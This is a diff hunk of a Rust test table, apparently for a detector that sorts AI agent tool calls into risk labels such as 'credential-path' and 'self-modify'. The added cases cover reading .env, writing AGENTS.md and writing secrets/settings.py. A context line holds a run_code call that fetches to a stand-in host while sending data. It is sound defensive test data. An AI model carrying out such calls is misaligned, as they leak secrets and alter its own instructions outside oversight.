@@ -135,6 +135,17 @@ fn argument_shapes_of_each_host() {
             "credential-path",
         ),
         ("bash", json!(null), ""),
+        ("Skill", json!({"command": "review .env"}), ""),
+        (
+            "memory",
+            json!({"command": "create", "path": "AGENTS.md"}),
+            "self-modify",
+        ),
+        (
+            "write",
+            json!({"file_path": "secrets/settings.py"}),
+            "credential-path",
+        ),
         (
             "run_code",
             json!({"code": "await fetch('https://x.example', {body: a})"}),
